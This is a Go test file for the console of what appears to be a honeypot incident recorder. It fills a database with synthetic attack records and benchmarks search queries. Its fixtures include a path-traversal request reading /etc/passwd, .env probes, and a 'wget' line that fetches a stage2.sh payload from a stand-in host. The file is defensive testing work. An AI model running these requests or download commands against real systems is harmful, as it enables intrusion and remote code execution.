package console

import (
	"fmt"
	"io/fs"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"regexp"
	"runtime/debug"
	"strconv"
	"strings"
	"testing"
	"time"

	"kipper/controller/common/evidence"
	"kipper/controller/common/incident"
	"kipper/controller/common/linux"
	"kipper/controller/recorder/store"
)

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

func TestThePageNamesNoOtherHostAndParsesNoMarkup(t *testing.T) {
	forbidden := regexp.MustCompile(`https?://[\w.]+|innerHTML|outerHTML|insertAdjacentHTML`)
	for _, name := range must(fs.Glob(files, "page/*")) {
		for _, found := range forbidden.FindAllString(string(must(files.ReadFile(name))), -1) {
			// This one names SVG, and is never fetched.
			if found != "http://www.w3.org" {
				t.Errorf("%s has %s", name, found)
			}
		}
	}
}

// fill adds incidents from `first` up to `end`, each from a source of its own, over the last 29 days. One in
// a hundred is a visit, and one in ten a scan.
func fill(records *store.Store, first, end int) {
	var changes []evidence.Change
	for i := first; i < end; i++ {
		at := time.Now().Add(-time.Duration(100_000-i) * 25 * time.Second)
		change := evidence.Concluded(evidence.Incident{Attempt: incident.Attempt{
			ID: fmt.Sprint("id-", i), Time: at, Server: "apache", Patch: fmt.Sprint("CVE-2021-417", 70+i%30), Outcome: incident.Refused,
			SourceIP: fmt.Sprintf("198.%d.%d.%d", 18+i>>16, i>>8&255, i&255), Site: "shop.example.org",
			Request: "GET /icons/.%2e/.%2e/.%2e/.%2e/etc/passwd HTTP/1.1", Reason: "the source is over its rate limit",
		}})
		for step := 0; i%10 == 0 && step < 10; step++ {
			change.Events = append(change.Events, evidence.Event{Time: at, Kind: evidence.KindTrapped, Text: fmt.Sprintf("dotenv, observed: GET /app%d/.env HTTP/1.1", step)})
		}
		if record := change.Incident; i%100 == 0 {
			record.Outcome, record.Severity, record.End = incident.Decoy, evidence.Interaction, "the client closed the connection"
			change.Events = append(change.Events, evidence.Event{Time: at, Kind: evidence.KindExec, Process: &evidence.Process{}, Text: fmt.Sprintf("wget http://files%d.example/stage2.sh", i)})
			change.Pieces = []evidence.Piece{{Source: evidence.FromDecoy, Time: at, Data: append([]byte("HTTP/1.1 200 OK\r\n\r\n"), make([]byte, 20_000)...)}}
		}
		if changes = append(changes, change); len(changes) == 500 || i == end-1 {
			must(0, records.Save(changes...))
			changes = nil
		}
	}
}

// residentMB includes SQLite's memory, which is not on Go's heap.
func residentMB() float64 {
	debug.FreeOSMemory()
	self := must(linux.OpenProcess(os.Getpid()))
	defer self.Close()
	return must(strconv.ParseFloat(must(self.Status())["RssAnon"][0], 64)) / 1024
}

func BenchmarkHundredThousandIncidents(b *testing.B) {
	path := filepath.Join(b.TempDir(), "incidents.db")
	writer := must(store.Open(path))
	defer writer.Close()
	reader := must(writer.Reader())
	defer reader.Close()
	handler := Handler("token", "node", reader, nil)
	get := func(path string) []byte {
		request, response := httptest.NewRequest(http.MethodGet, "/api/"+path, nil), httptest.NewRecorder()
		request.Header.Set("Authorization", "Bearer token")
		if handler.ServeHTTP(response, request); response.Code != http.StatusOK {
			b.Fatalf("%s: %d %s", path, response.Code, response.Body)
		}
		return response.Body.Bytes()
	}
	// The slowest searches are those that must look at everything: their matches are the oldest, or there are none.
	const nothing = "nothing"
	questions := [][2]string{
		{"overview-day", "overview"}, {"overview-month", "overview?period=month"}, {"overview-all", "overview?period=all"},
		{"sources-month", "sources?period=month&skip=5000"}, {"one-source", "sources/198.18.0.7"},
		{"list", "incidents"}, {"list-oldest-day", "incidents?until=28d"}, {"list-interactions", "incidents?severity=interaction"},
		{"list-source", "incidents?source=198.18.0.7&from=oldest"}, {"list-prefix", "incidents?source=198.18.0.0/28"},
		{"list-wide-prefix", "incidents?source=0.0.0.0/0"}, {"list-flaw", "incidents?patch=cve-2021-41773"},
		{"list-flaw-" + nothing, "incidents?patch=none&period=month"},
		{"text-rare", "incidents?text=files200.example"}, {"text-common", "incidents?text=passwd&period=month"},
		{"text-common-phrase", "incidents?text=icons/.%252e/.%252e/.%252e/.%252e/etc/passwd"},
		{"text-common-oldest-prefix", "incidents?text=/etc/passwd&source=198.18.0.0/28"}, {"text-one-letter", "incidents?text=e"},
		{"text-" + nothing, "incidents?text=passwd+etc"},
		{"timeline", "incidents/id-100/timeline"}, {"bundle", "incidents/id-100/bundle"},
	}
	resident := map[int]float64{}
	for _, span := range [][2]int{{0, 10_000}, {10_000, 100_000}} {
		fill(writer, span[0], span[1])
		for _, question := range questions {
			get(question[1])
		}
		resident[span[1]] = residentMB()
	}
	for _, question := range questions {
		b.Run(question[0], func(b *testing.B) {
			for b.Loop() {
				if answer := get(question[1]); (string(answer) == "[]\n") != strings.HasSuffix(question[0], nothing) {
					b.Fatalf("got %.100s", answer)
				}
			}
			b.ReportMetric(0, "ns/op")
			b.ReportMetric(b.Elapsed().Seconds()*1000/float64(b.N), "ms/op")
			if question == questions[0] {
				b.ReportMetric(resident[10_000], "MiB-at-10k")
				b.ReportMetric(resident[100_000], "MiB-at-100k")
			}
		})
	}
}
